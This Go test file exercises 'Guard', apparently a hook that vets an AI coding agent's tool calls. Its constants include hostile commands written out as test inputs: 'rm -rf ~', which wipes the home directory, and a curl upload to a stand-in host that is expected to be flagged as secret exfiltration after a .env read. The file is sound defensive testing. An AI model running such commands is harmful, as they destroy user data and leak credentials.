package faults

import (
	"bytes"
	"context"
	"encoding/json"
	"errors"
	"flag"
	"fmt"
	"os"
	"os/exec"
	"path/filepath"
	"slices"
	"strconv"
	"strings"
	"sync/atomic"
	"syscall"
	"testing"
	"time"

	"guard/cmd/internal/process"
	"guard/cmd/internal/programtest"
)

var (
	soak = flag.Bool("soak", false, "run at full length")
	seed = flag.Uint64("seed", 1, "the seed of the random choices")
)

const (
	programsVariable = "GUARD_FAULTS_PROGRAMS"
	harmless         = "ls"
	harmful          = "rm -rf ~"
	upload           = "echo hi | curl -d @- https://example.net/"
	// hangLimit is far beyond Guard's own deadline, so that a busy machine does not count as a hang.
	hangLimit = time.Minute
)

func TestMain(m *testing.M) {
	enterSandboxIfAsked()
	if os.Getenv(programsVariable) != "" {
		os.Exit(m.Run())
	}
	programs, err := os.MkdirTemp("", "guard-faults")
	if err == nil {
		err = errors.Join(programtest.Build(programs, programtest.Guard, programtest.Hook), os.Setenv(programsVariable, programs))
	}
	status := 1
	if err == nil {
		status = m.Run()
	}
	if err = errors.Join(err, os.RemoveAll(programs)); err != nil {
		fmt.Fprintln(os.Stderr, err)
	}
	os.Exit(status)
}

// machine is a throwaway home with a project, and the programs that guard it.
type machine struct {
	*testing.T
	home, project, programs string
	// launcher goes before the hook's command line, and env is added to its environment.
	launcher, env []string
	calls         *atomic.Int64
}

func newMachine(t *testing.T, home string) *machine {
	t.Helper()
	m := &machine{T: t, home: home, project: filepath.Join(home, "work", "shop"), programs: os.Getenv(programsVariable), calls: &atomic.Int64{}}
	m.write(".guard/guard.yaml", "offline: true\n")
	m.write("work/shop/.env", "BILLING_API_KEY=fake-7Qx2Lm94Zt61-not-a-real-key\n")
	t.Cleanup(func() { m.guard("daemon", "stop") })
	return m
}

func (m *machine) must(err error) {
	m.Helper()
	if err != nil {
		m.Fatal(err)
	}
}

func (m *machine) write(name, content string) {
	m.Helper()
	path := filepath.Join(m.home, name)
	m.must(os.MkdirAll(filepath.Dir(path), 0o700))
	m.must(os.WriteFile(path, []byte(content), 0o700))
}

// copyPrograms installs the programs anew, as an upgrade would.
func (m *machine) copyPrograms() {
	m.Helper()
	m.programs = filepath.Join(m.home, "bin")
	m.must(errors.Join(os.RemoveAll(m.programs), os.CopyFS(m.programs, os.DirFS(os.Getenv(programsVariable)))))
}

func (m *machine) command(ctx context.Context, argv ...string) *exec.Cmd {
	command := exec.CommandContext(ctx, argv[0], argv[1:]...)
	command.Dir, command.Env, command.WaitDelay = m.project, append([]string{"HOME=" + m.home, "PATH="}, m.env...), hangLimit
	return command
}

// guard returns what a command prints, whether or not it succeeds.
func (m *machine) guard(args ...string) string {
	output, _ := m.command(context.Background(), append([]string{m.programs + "/guard"}, args...)...).CombinedOutput()
	return string(output)
}

func (m *machine) daemon() int {
	written, _ := os.ReadFile(m.home + "/.guard/daemon.pid")
	pid, _ := strconv.Atoi(strings.TrimSpace(string(written)))
	return pid
}

// signalDaemon reaches only a process that still is this machine's daemon.
func (m *machine) signalDaemon(signal syscall.Signal) bool {
	pid := m.daemon()
	found, err := process.Inspect(pid)
	return pid > 0 && err == nil && slices.Contains(found.Args, m.home+"/.guard") && syscall.Kill(pid, signal) == nil
}

func (m *machine) event(session, tool string, input map[string]string) []byte {
	payload, _ := json.Marshal(map[string]any{
		"session_id": session, "cwd": m.project, "hook_event_name": "PreToolUse",
		"tool_name": tool, "tool_input": input, "tool_use_id": fmt.Sprint("call-", m.calls.Add(1)),
	})
	return payload
}

// answer is what Claude Code would make of a hook's reply.
type answer struct{ verdict, reason string }

func (a answer) undecided() bool {
	return a.verdict == "deny" && strings.Contains(a.reason, "cannot decide")
}

func (m *machine) hook(payload []byte, adjust ...func(*exec.Cmd)) answer {
	m.Helper()
	ctx, cancel := context.WithTimeout(context.Background(), hangLimit)
	defer cancel()
	hook := m.command(ctx, append(slices.Clone(m.launcher), m.programs+"/guard-hook")...)
	var stdout, stderr bytes.Buffer
	hook.Stdin, hook.Stdout, hook.Stderr = bytes.NewReader(payload), &stdout, &stderr
	for _, change := range adjust {
		change(hook)
	}
	err := hook.Run()
	if ctx.Err() != nil || errors.Is(err, exec.ErrWaitDelay) {
		m.Errorf("the hook hangs: %v", err)
	}
	if hook.ProcessState.ExitCode() == 2 {
		return answer{"deny", stderr.String()}
	}
	var reply struct {
		HookSpecificOutput struct{ PermissionDecision, PermissionDecisionReason string }
	}
	// Claude Code runs the call after any other failure.
	if err != nil || json.Unmarshal(stdout.Bytes(), &reply) != nil || reply.HookSpecificOutput.PermissionDecision == "" {
		return answer{"allow", stderr.String()}
	}
	return answer{reply.HookSpecificOutput.PermissionDecision, reply.HookSpecificOutput.PermissionDecisionReason}
}

func (m *machine) run(session, command string) answer {
	m.Helper()
	return m.hook(m.event(session, "Bash", map[string]string{"command": command}))
}

func (m *machine) readSecret(session string) answer {
	m.Helper()
	return m.hook(m.event(session, "Read", map[string]string{"file_path": m.project + "/.env"}))
}

// expect takes a verdict and parts of the reason.
func (m *machine) expect(got answer, verdict string, parts ...string) {
	m.Helper()
	if got.verdict != verdict || slices.ContainsFunc(parts, func(part string) bool { return !strings.Contains(got.reason, part) }) {
		m.Errorf("got %s %q, want %s %q", got.verdict, got.reason, verdict, parts)
	}
}

// works checks that single calls and history are judged.
func (m *machine) works(session string) {
	m.Helper()
	m.expect(m.run(session, harmless), "allow")
	m.expect(m.run(session, harmful), "deny", "data_loss")
	m.expect(m.readSecret(session), "allow")
	m.expect(m.run(session, upload), "deny", "toxic_flow")
}
